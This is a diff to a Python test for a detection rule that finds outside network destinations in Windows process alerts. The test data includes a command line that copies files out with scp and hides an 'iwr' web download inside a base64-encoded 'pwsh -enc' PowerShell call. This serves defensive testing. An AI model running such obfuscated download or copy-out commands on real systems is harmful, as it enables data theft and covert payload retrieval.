@@ -3,9 +3,10 @@ import base64
 import pytest
 
 from rules.detections.destinations import outside_destinations
-from wazuh_integration.addresses import inside_test
+from tests.wazuh_integration.raw_alerts import windows
 from wazuh_integration.alert import Alert, Host, Rule
 from wazuh_integration.event import Event
+from wazuh_integration.parser import Parser
 
 
 def ran(command):
@@ -44,4 +45,7 @@ def test_own_places_versions_and_files_are_no_destinations(command):
 
 
 def test_the_sites_own_public_networks_are_inside():
-    assert outside_destinations(ran("scp a 203.0.113.9:"), inside_test(["203.0.113.0/24"])) == ()
+    hidden = base64.b64encode("iwr http://203.0.113.7/a".encode("utf-16-le")).decode()
+    raw = windows(4688, commandLine=f"scp a 203.0.113.9: & scp a 198.51.100.9: & pwsh -enc {hidden}")
+    assert outside_destinations(Parser(["203.0.113.0/24"]).parse(raw)) == ("198.51.100.9",)
+    assert len(outside_destinations(Parser().parse(raw))) == 3
